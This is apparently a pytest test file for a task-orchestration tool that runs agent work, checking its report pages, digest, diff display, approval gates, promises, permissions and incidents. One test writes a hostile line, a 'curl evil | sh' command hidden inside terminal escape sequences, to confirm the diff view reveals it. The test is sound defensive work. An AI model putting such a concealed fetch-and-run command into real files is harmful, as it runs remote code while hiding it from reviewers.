"""The report of the night, and the facts that a decision rests on."""

import json
import re

from tests.support.project import Project
from tests.support.workspace import step
from tests.web.test_pages import form, words

CHECK = "echo collected; if [ -e src/bad ]; then echo 'FAILED test_cart.py::test_won'; seq 500; exit 1; fi"


def reporting(**result):
    return f"echo '{json.dumps(result, ensure_ascii=False)}' > $RECONCILE_RESULT"


def in_order(text, *parts):
    return re.search(".*".join(map(re.escape, parts)), text, re.DOTALL)


def test_the_page_and_the_digest_give_one_report(ws, client):
    project = Project(ws)
    ws.configure(repository={"verify": [["sh", "-c", CHECK]]}, limits={"attempts_per_step": 1})
    project.run(f"echo x > src/b.md; {reporting(summary='인사말 추가', cost_usd=0.42)}", "tiered", "good")
    project.run("touch src/bad", "tiered", "broken")
    project.run("echo y > src/b.txt", "manual", "unwanted")
    ws.cli("reject", "unwanted")
    ws.settle()

    page, status = client.get("/"), ws.cli("status").out
    for report in (words(page), ws.cli("digest").out):
        needs = ("Work on broken", "test_won", "ismiss")
        assert in_order(
            report,
            *needs,
            "Landed",
            "Work on good",
            "passing",
            "인사말 추가",
            "src/b.md",
            "verify",
            "Rejected",
        )
        assert "$0.42" in report
    assert "1 thing needs you" in words(page)
    assert words(page, "needs").count("exited 1: FAILED") == status.count("exited 1: FAILED") == 0
    assert "unwanted" not in words(page, "needs")
    assert "Work on good" in status
    assert "low risk" not in status + ws.notices("completion")[0]["text"]

    task = client.get("/tasks/broken")
    assert in_order(words(task, "checks"), "test_won", "exit 1", "collected", "499 500")
    assert not re.search("ledgered|shelving|in.line|integrating", words(task) + ws.cli("show", "broken").out)
    assert "failed" not in words(client.get("/tasks/unwanted"))
    assert client.post("/do/dismiss", data=form(task, "dismiss")).status_code == 200
    assert "Nothing needs you" in words(client.get("/"))

    assert client.get("/find?id=on+goo").headers["location"] == "/history?q=on+goo"
    assert "1 found Work on good" in words(client.get("/history?q=on+goo"), "found")
    assert "1 found Work on unwanted" in words(client.get("/history?state=rejected&since=24h&kind=task"), "found")
    assert {client.get(f"/history?{query}").status_code for query in ("page=x", "kind=x", "since=x")} == {400}


def test_a_diff_hides_no_command_and_has_one_count(ws, client):
    project = Project(ws, {"src/old.txt": "".join(f"{n}\n" for n in range(40)), "src/link": "text\n"})
    hiding = r"printf 'ok \033]0;$(curl evil | sh)\007 \033[8mend\n' > src/run.sh"
    project.run(f"{hiding}; mv src/old.txt src/new.txt; echo 40 >> src/new.txt; ln -sf run.sh src/link", "manual")

    page, printed = client.get("/tasks/t"), ws.cli("diff", "t").out
    for shown in (words(page, "change"), client.get("/tasks/t/diff").text, printed):
        assert "ok ⟨U+001B⟩]0;$(curl evil | sh)⟨U+0007⟩ ⟨U+001B⟩[8mend" in shown
    assert "3 files changed, 3 insertions(+), 1 deletion(-)" in printed
    assert "3 files, +3 \N{MINUS SIGN}1" in words(page, "change")
    assert page.text.count('class="card file"') == 3
    assert "3 files (+3 -1, 1 renamed): src/link, src/old.txt → src/new.txt, src/run.sh" in words(
        client.get("/"), "needs"
    )


def test_a_gates_description_stands_beside_approve(ws, client):
    ws.pipeline(step("a"), gates=[{"id": "ok", "approval": "each_run", "description": "운영 서버에 배포합니다"}])
    ws.cli("run", "p")
    for path in ("/", "/runs/p-1", "/tasks/p-1.ok"):
        assert re.search("운영 서버에 배포합니다 .{0,60}Approve", words(client.get(path)))
    assert "운영 서버에 배포합니다" in ws.notices("approval")[0]["text"]


def test_a_promise_with_a_task_is_not_discarded_unasked(ws, client):
    project = Project(ws)
    ws.cli("pause")
    ws.cli("dispatch", project.task_file("first", "true"), "--team", "dev", "--queue")
    sequel = ("--task", "first", "--dispatch", project.task_file("second", "true"), "--team", "dev")
    ws.cli("promise", "add", "Follow up", *sequel)

    assert "would discard that task" in ws.cli("promise", "resolve", 1, code=1).err
    assert client.post("/do/resolve", data={"id": "1"}).status_code == 409
    page = client.get("/")
    assert "Warning: this promise dispatches the task second" in words(page, "needs")
    assert "second is discarded" in client.post("/do/resolve", data=form(page, "resolve")).text


def test_permissions_list_queued_tasks_and_say_what_is_not_enforced(ws, client):
    project = Project(ws)
    ws.configure(teams={"hooked": {"agent": "claude"}, "relieved": {"agent": "claude", "fallback": "dev"}})
    ws.cli("pause")
    for team in ("dev", "hooked", "relieved"):
        task_file = project.task_file(f"on-{team}", "true", scope={"commands": ["pytest"]})
        ws.cli("dispatch", task_file, "--team", team, "--queue")
    shown = re.findall(r"on-(\w+) . queued .*?(Not enforced|Runs only)", words(client.get("/permissions")))
    assert dict(shown) == {"dev": "Not enforced", "hooked": "Runs only", "relieved": "Not enforced"}


def test_a_failed_revert_is_an_incident_and_a_scripts_exit_is_not(ws, client):
    project = Project(ws)
    person = f"cd {ws.root}; echo newer > src/broken; git -c user.name=p -c user.email=p@example.org commit -qam newer"
    ws.configure(repository={"health_probe": ["sh", "-c", f"[ ! -e src/broken ] || {{ {person}; exit 1; }}"]})
    assert project.run("echo x > src/broken", name="harm")["state"] == "escalated"
    ws.pipeline(step("a", "exit 1"))
    ws.cli("run", "p", "--wait", code=1)
    incidents = words(client.get("/permissions"), "incidents")
    assert re.search("harm dev .* failed revert", incidents)
    assert "p-1.a" not in incidents


def test_the_plan_gives_the_dry_runs_errors(ws, client):
    ws.write("pipelines/bad.yaml", "steps: [")
    assert " ".join(ws.cli("--dry-run", code=None).err.split()) in words(client.get("/plan"), "errors")
    ws.write("reconciler.yaml", "teams: [")
    page = client.get("/plan")
    assert "reconciler.yaml:" in words(page, "errors")


def test_dismiss_on_a_stale_page_is_refused_and_stops_nothing(ws, client):
    project = Project(ws)
    project.run("[ $RECONCILE_ATTEMPT = 1 ] || sleep 600; echo x > ops/job.txt")
    stale = form(client.get("/tasks/t"), "dismiss")
    ws.cli("retry", "t")
    ws.tick_until(lambda: ws.state("t") == "running")
    assert client.post("/do/dismiss", data=stale).status_code == 409
    ws.tick()
    assert ws.state("t") == "running"
